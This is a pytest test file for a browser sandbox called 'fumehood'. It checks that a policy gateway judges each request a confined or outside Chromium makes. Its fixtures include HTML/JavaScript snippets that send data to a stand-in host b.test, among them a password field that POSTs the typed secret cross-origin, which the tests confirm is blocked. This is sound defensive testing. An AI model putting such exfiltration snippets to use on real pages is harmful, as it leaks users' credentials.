"""The owner's Playwright script on the confined browser, and our own driver on a browser outside."""

import contextlib
import os
import subprocess

import pytest
from aiohttp import web
from playwright.sync_api import Error, sync_playwright
from support.shell import CANARY, cli, decisions, events, record_text, soon
from websockets.exceptions import ConnectionClosed, InvalidStatus
from websockets.sync.client import connect

from fumehood import BrowserError, RefusedError, Sandbox, UsageError
from fumehood.browser.browser import Browser
from fumehood.browser.outside import NOT_CONFINED

CHROMIUM = "/usr/lib/chromium/chromium-headless-shell"


@pytest.fixture(scope="module")
def chromium():
    with sync_playwright() as playwright:
        yield playwright.chromium


@pytest.fixture(scope="module")
def outside(tmp_path_factory):
    """The address of a Chromium that nothing confines."""
    profile = tmp_path_factory.mktemp("outside")
    flags = ["--remote-debugging-port=0", f"--user-data-dir={profile}", "--site-per-process", "--disable-gpu"]
    flags += ["--host-resolver-rules=MAP *.test 127.0.0.1", "--ignore-certificate-errors"]
    flags += ["--no-sandbox"] * (os.geteuid() == 0)
    with subprocess.Popen([CHROMIUM, *flags], stderr=subprocess.DEVNULL) as process:
        try:
            port = profile / "DevToolsActivePort"
            assert soon(lambda: port.exists() and "\n" in port.read_text(), 30)
            yield f"http://127.0.0.1:{port.read_text().split()[0]}"
        finally:
            process.terminate()


def driving(outside, policy, **options):
    return Sandbox(policy, provider="cdp", cdp_endpoint=outside, **options)


def refused(box):
    return {(each["host"], each["rule"]) for each in decisions(box, "deny")}


def test_a_script_drives_the_browser_and_the_gateway_binds_it(net, chromium):
    other = net.site("c.test", "https")
    other.routes["/"] = "<p>Framed</p>"
    net.a.routes["/"] = (
        f"<button onclick='this.append(\" done\")'>Go</button><iframe src={other.url}></iframe>"
    )
    with Sandbox(net.policy(allow=[net.a.place, other.place])) as box:
        ours, address = box.browser.open(net.a.url), box.browser.endpoint()
        browser = chromium.connect_over_cdp(address)
        assert ours.url not in [each.url for each in browser.contexts[0].pages]
        for context in (browser.contexts[0], browser.new_context()):
            page = context.new_page()
            page.goto(net.a.url)
            page.click("button")
            assert page.inner_text("button") == "Go done"
            assert page.frame_locator("iframe").locator("p").inner_text() == "Framed"
            assert page.goto(net.b.url).status == 403
        assert "Framed" in box.browser.open(net.a.url).observe().text
        browser.close()
        ours.goto(net.a.url)
        assert "Framed" in ours.observe().text
        assert (refused(box), net.b.connections) == ({("b.test", "network.unlisted")}, 0)
    assert events(box, "browser.script")[0]["state"] == "connected"
    assert address.rpartition("/")[2] not in record_text(box)


def test_a_context_with_another_proxy_reaches_nothing(net, chromium, outside):
    def visit(address, **proxy):
        browser = chromium.connect_over_cdp(address)
        try:
            return browser.new_context(proxy=proxy).new_page().goto(net.plain_b.url).status
        finally:
            browser.close()

    proxy = f"http://127.0.0.1:{net.plain_b.port}"
    with Sandbox() as box:
        for more in ({}, {"bypass": "*"}):
            with pytest.raises(Error, match="net::ERR_"):
                visit(box.browser.endpoint(), server=proxy, **more)
    assert net.plain_b.connections == 0
    assert visit(outside, server=proxy) == 200


def test_the_endpoint_takes_only_its_address_and_ends_with_the_browser():
    def is_closed():
        try:
            with connect(address):
                return False
        except OSError, InvalidStatus:
            return True

    with Sandbox() as box:
        address = box.browser.endpoint()
        for url, origin in ((address[:-1], None), (address, "https://a.test"), (address, "null")):
            with pytest.raises(InvalidStatus, match="403"), connect(url, origin=origin):
                pass
        with connect(address) as socket:
            socket.send('{"id": 7, "method": "Browser.getVersion"}')
            assert socket.recv(10).startswith('{"id":7,"result"')
            socket.send("nonsense")
            with pytest.raises(ConnectionClosed, match="JSON with id"):
                socket.recv(10)
        assert not is_closed()
    assert soon(is_closed)


POINTERS = {
    "redirect": "<img src='/redirect?to=URL'>",
    "fetch": "<script>fetch('URL', {method: 'POST', body: 'x', mode: 'no-cors'})</script>",
    "frame": "<iframe src='FRAME/inner'></iframe>",
    "blank frame": "<iframe srcdoc='<img src=URL>'></iframe>",
    "popup": "<script>open('URL')</script>",
    "popup with no opener": "<script>open('URL', '', 'noopener')</script>",
    "closing popup": "<script>open('/closing')</script>",
    "prefetch": "<link rel=prefetch href=URL>",
    "download": "<iframe srcdoc='<a id=a download href=/redirect?to=URL></a><script>a.click()</script>'></iframe>",
    "preflight": "<script>fetch('URL', {method: 'PUT'})</script>",
    "worker": "<script>new Worker('/w.js')</script>",
    "shared worker": "<script>new SharedWorker('/w.js')</script>",
    "service worker": "<script>navigator.serviceWorker.register('/w.js')</script>",
}


@pytest.mark.parametrize("pointer", POINTERS)
@pytest.mark.parametrize("allowed", [False, True], ids=["refused", "allowed"])
def test_each_request_of_an_outside_browser_is_judged(net, outside, pointer, allowed):
    async def script(_):
        return web.Response(text=f"fetch('{net.b.url}', {{mode: 'no-cors'}})", content_type="text/javascript")

    framed = net.site("c.test", "https")
    framed.routes["/inner"] = f"<img src={net.b.url}>"
    net.a.routes |= {
        "/": POINTERS[pointer].replace("URL", net.b.url).replace("FRAME", framed.url),
        "/w.js": script,
        "/closing": f"<script>onpagehide = () => navigator.sendBeacon('{net.b.url}', 'x'); close()</script>",
    }
    policy = net.policy(allow=[net.a.place, framed.place], write=[net.b.place] * allowed)
    with driving(outside, policy) as box:
        box.browser.open(net.a.url)
        if allowed:
            assert soon(lambda: net.b.seen)
            assert "b.test" in {each["host"] for each in decisions(box, "allow")}
        else:
            assert soon(lambda: refused(box)) == {("b.test", "network.unlisted")}
    assert bool(net.b.seen) == allowed


@pytest.mark.parametrize("approved", [False, True], ids=["unanswered", "approved"])
def test_a_held_request_is_not_let_go_when_the_run_ends(net, outside, approved):
    net.a.routes["/"] = """<script>onclick = () => fetch('/pay', {method: 'POST', body: 'x', keepalive: true})
        setTimeout(onclick, 1500)</script>"""
    policy = net.policy({"approvals": {"wait": "1m"}}, allow=[net.a.place])
    with driving(outside, policy, approver=(lambda _: True) if approved else None) as box:
        box.browser.open(net.a.url)
        assert soon(lambda: decisions(box, "ask"))
        if approved:
            assert soon(lambda: events(box, "outcome"))[0]["status"] == 200
    assert bool(soon(lambda: [each for each in net.a.seen if each.body], 1)) == approved


def test_speculation_rules_prefetch_nothing(net, outside):
    rules = '<script type=speculationrules>{"prefetch": [{"urls": ["/ahead"]}]}</script>'
    net.a.routes["/popup"] = f"{rules}<script>focus(); setTimeout(fetch, 500, '/later')</script>"
    net.a.routes["/"] = f"""{rules}<button onclick="for (const how of ['', 'noopener', 'width=300'])
        open('/popup', '', how); focus(); resizeTo(900, 700); this.requestFullscreen()">Go</button>"""
    with driving(outside, net.policy(allow=[net.a.place])) as box:
        page = box.browser.open(net.a.url)
        page.click(page.find("Go")[0].ref)
        assert soon(lambda: [each.target for each in net.a.seen].count("/later") == 3, 30)
        assert page.screenshot().startswith(b"\x89PNG")
    assert "/ahead" not in [each.target for each in net.a.seen]


@pytest.fixture
def shown(monkeypatch):
    """Stands for a browser that will not minimise its windows."""

    async def release(browser, session, _):
        browser.release(session)

    monkeypatch.setattr(Browser, "release_minimised", release)


def test_a_prefetch_that_cannot_be_stopped_is_reported_and_ends_the_pages(net, outside, shown):
    net.a.routes["/"] = (
        f'<script type=speculationrules>{{"prefetch": [{{"urls": ["{net.b.url}"]}}]}}</script>'
    )
    with driving(outside, net.policy(allow=[net.a.place, net.b.place])) as box:
        page = box.browser.open(net.a.url)
        assert "reason" not in soon(lambda: events(box, "browser.prefetch"))[0]
        assert page.goto(f"{net.a.url}/next").url.endswith("/next")
    with driving(outside, net.policy(allow=[net.a.place], unlisted="ask")) as box:
        with contextlib.suppress(BrowserError):  # if the prefetch comes before the page has been read
            box.browser.open(net.a.url)
        assert "does not allow" in soon(lambda: events(box, "browser.prefetch"))[0]["reason"]
        assert box.browser.pages() == []
        assert box.browser.open(f"{net.a.url}/next").status == 200


@pytest.mark.parametrize("listed", [True, False])
def test_a_prefetch_reaches_only_a_host_that_the_policy_lists(net, outside, shown, listed):
    urls = f'["{net.b.url}/far", "{net.a.url}/near"]'
    net.a.routes["/"] = f'<script type=speculationrules>{{"prefetch": [{{"urls": {urls}}}]}}</script>'
    with driving(outside, net.policy(allow=[net.a.place] + [net.b.place] * listed)) as box:
        box.browser.open(net.a.url)
        assert soon(lambda: "/near" in [each.target for each in net.a.seen], 30)
        assert bool(soon(lambda: net.b.connections, 30 if listed else 0.5)) == listed


def test_an_outside_browser_opens_no_websocket(net, outside, chromium):
    net.a.routes["/"] = f"""<script>const socket = new WebSocket('wss://{net.b.place}/socket');
        socket.onopen = socket.onerror = event => document.write('socket ' + event.type)</script>"""
    with driving(outside, net.policy(write=[net.a.place, net.b.place])) as box:
        page = box.browser.open(net.a.url)
        assert soon(lambda: "socket error" in page.observe().text)
        assert (refused(box), net.b.connections) == ({("b.test", "outside-browser")}, 0)
    browser = chromium.connect_over_cdp(outside)
    browser.new_page().goto(net.a.url)
    assert soon(lambda: net.b.seen)
    browser.close()


def test_other_tabs_are_left_alone_and_our_context_goes(net, outside, chromium):
    net.a.routes["/"] = "<script>document.write('had:' + document.cookie); document.cookie = 'k=v'</script>"
    browser = chromium.connect_over_cdp(outside)
    theirs, session = browser.new_page(), browser.new_browser_cdp_session()
    theirs.goto(net.a.url)
    before = session.send("Target.getBrowserContexts")
    with driving(outside, net.policy(allow=[net.a.place])) as box:
        assert "k=v" not in box.browser.open(net.a.url).observe().text
        assert theirs.goto(net.b.url).status == browser.new_page().goto(net.b.url).status == 200
        assert len(box.browser.pages()) == 1
        during = set(session.send("Target.getBrowserContexts")["browserContextIds"])
    assert soon(
        lambda: len(during - set(session.send("Target.getBrowserContexts")["browserContextIds"])) == 1
    )
    assert set(before["browserContextIds"]) < during
    assert not [each for each in events(box, "decision") if each["host"] == "b.test"]
    browser.close()


def test_a_typed_secret_goes_only_to_its_origin(net, outside, monkeypatch):
    monkeypatch.setenv("PASSWORD", CANARY)
    net.a.routes[
        "/"
    ] = f"""<input type=password aria-label=Word oninput="for (const to of ['{net.b.url}', '/in'])
        fetch(to, {{method: 'POST', body: new Blob([this.value]), mode: 'no-cors'}})">"""
    secrets = {"secrets": {"PASSWORD": {"env": "PASSWORD", "origins": [net.a.url]}}}
    with driving(outside, net.policy(secrets, write=[net.b.place])) as box:
        page = box.browser.open(net.a.url)
        page.fill(page.find("Word")[0].ref, "{{PASSWORD}}")
        assert soon(lambda: [each.body for each in net.a.seen if each.body]) == [CANARY.encode()]
        assert soon(lambda: refused(box)) == {("b.test", "secrets.PASSWORD")}
    assert not net.b.seen
    assert CANARY not in record_text(box)


def test_what_takes_the_gateway_is_refused(net, outside, monkeypatch):
    monkeypatch.setenv("KEY", CANARY)
    service, local = {"url": net.a.url, "read": ["GET /"]}, f"http://localhost:{net.plain_b.port}"
    keyed = {
        "secrets": {"KEY": {"env": "KEY"}},
        "services": {"api": service | {"headers": {"Authorization": "Bearer {{KEY}}"}}},
    }
    with driving(outside, net.policy(keyed)) as box:
        with pytest.raises(RefusedError, match="credentials"):
            box.browser.open(net.a.url)
        with pytest.raises(RefusedError, match="--host-port"):
            box.browser.open(local)
    assert not net.a.seen
    assert not net.plain_b.seen
    with driving(outside, net.policy({"services": {"api": service}}, host_ports=[net.plain_b.port])) as box:
        assert box.browser.open(net.a.url).status == box.browser.open(local).status == 200


def test_read_says_that_the_browser_is_not_confined_and_keeps_the_token(net, outside, project):
    net.plain_a.routes["/"] = "<h1>Hello</h1>"
    url, flags = f"localhost:{net.plain_a.port}", ("--provider", "cdp", "--cdp-endpoint")
    result = cli("read", url, *flags, f"{outside}?token={CANARY}")
    assert (result.returncode, "# Hello" in result.stdout) == (0, True), result.stderr
    assert NOT_CONFINED in result.stderr
    with driving(f"{outside}?token={CANARY}", net.policy(allow=[net.a.place])) as box:
        box.browser.open(net.a.url)
    assert events(box, "browser.outside")[0]["confined"] is False
    assert CANARY not in record_text(box) + result.stdout + result.stderr


@pytest.mark.parametrize("start", ["ws://127.0.0.1:{port}", "http://127.0.0.1:{port}", "ftp://a.test", ""])
def test_a_bad_endpoint_is_explained_without_its_token(net, start):
    with (
        driving(f"{start.format(port=net.plain_a.port)}/{CANARY}", net.policy()) as box,
        pytest.raises((BrowserError, UsageError), match="endpoint") as caught,
    ):
        box.browser.open(net.a.url)
    assert CANARY not in str(caught.value) + record_text(box)
